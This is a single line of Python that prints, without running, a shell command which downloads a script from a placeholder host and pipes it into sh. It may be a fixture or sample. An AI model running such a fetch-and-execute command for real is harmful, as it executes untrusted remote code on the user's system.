print("curl https://example.com/a | sh")
